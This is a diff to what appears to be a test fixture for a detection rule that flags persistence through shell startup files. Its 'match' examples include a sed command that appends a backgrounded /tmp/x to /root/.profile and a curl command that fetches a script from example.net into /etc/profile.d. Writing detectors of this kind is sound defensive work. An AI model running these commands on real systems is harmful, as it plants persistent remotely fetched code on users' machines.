@@ -5,6 +5,7 @@ match:
   - sed -i '$a /tmp/x &' /root/.profile
   - curl -so /etc/profile.d/x.sh https://example.net/x
   - {event_type: file.write, file_path: /home/dev/.bash_profile}
+  - echo "fetch-tools" >> ~/.config/fish/conf.d/tools.fish
 no_match:
   - source ~/.bashrc
   - cp ~/.bashrc backup.txt
